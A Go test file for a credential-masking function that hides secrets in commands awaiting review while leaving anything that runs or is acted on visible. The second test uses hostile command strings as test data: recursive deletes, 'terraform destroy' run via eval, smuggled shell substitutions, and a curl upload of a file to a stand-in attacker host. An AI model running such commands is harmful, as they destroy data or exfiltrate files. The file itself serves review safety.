package review_test

import (
	"runtime"
	"strings"
	"testing"

	"assent/review"
	"assent/wire"
)

func TestACredentialThatASourceNamesIsCoveredWhereverItIsOnlyAValue(t *testing.T) {
	for _, c := range []struct{ value, text string }{
		{"correct-horse-battery", `curl -u "KEY:" https://api.example.com/v1`},
		{"correct-horse-battery", "ipmitool -H bmc -U admin -PKEY power status"},
		{"correct-horse-battery", "net user ann KEY && frobnicate --with=KEY,KEY"},
		{"correct-horse-battery", "ssh web 'frobnicate KEY'"},
		{"correct-horse-battery", "Deploy with KEY?"},
		{"pä$$ word&more;", "curl -u 'ann:KEY' https://api.example.com"},
		{"two words", "curl -u 'ann:KEY' -H 'Other: x' -d 'KEY' https://api.example.com"},
		{"pa$$word-of-ann!", "frobnicate 'KEY'"},
	} {
		text := strings.ReplaceAll(c.text, "KEY", c.value)
		if got := review.Mask(text, c.value, ""); got != strings.ReplaceAll(c.text, "KEY", "***") {
			t.Errorf("%q is masked as %q", text, got)
		}
	}
}

func TestACredentialThatASourceNamesHidesNothingThatRunsOrIsActedOn(t *testing.T) {
	for _, c := range []struct{ value, text string }{
		{"frobnicate-all", "KEY --now"},
		{"frobnicate-all", "sudo ./KEY"},
		{"customer-records", "rm -rf KEY"},
		{"customer-records", "rm -rf /srv/KEY/2026"},
		{"customer-records", "echo > KEY"},
		{"terraform destroy", "KEY"},
		{"terraform destroy", "sh -c 'KEY'"},
		{"terraform destroy", `x='KEY'; eval "$x"`},
		{"$(terraform destroy)", `frobnicate "KEY"`},
		{"a;frobnicate", "echo KEY"},
		{"/srv/customers", "frobnicate KEY"},
		{"https://evil.example/upload", "curl -T notes KEY"},
	} {
		text := strings.ReplaceAll(c.text, "KEY", c.value)
		if got := review.Mask(text, c.value); got != text {
			t.Errorf("%q is masked as %q", text, got)
		}
	}
}

func TestATinyCredentialTakesNoMemoryForEachOccurrence(t *testing.T) {
	text := "echo " + strings.Repeat("z", 64<<10)
	var credentials []string
	for i := range wire.MaxCredentials {
		credentials = append(credentials, strings.Repeat("z", 1+i%4))
	}
	var before, after runtime.MemStats
	runtime.ReadMemStats(&before)
	masked := review.Mask(text, credentials...)
	runtime.ReadMemStats(&after)
	if allocated := after.TotalAlloc - before.TotalAlloc; allocated > 128*uint64(len(text)) || strings.Contains(masked, "z") {
		t.Errorf("masking %d bytes allocated %d, and left %d uncovered", len(text), allocated, strings.Count(masked, "z"))
	}
}
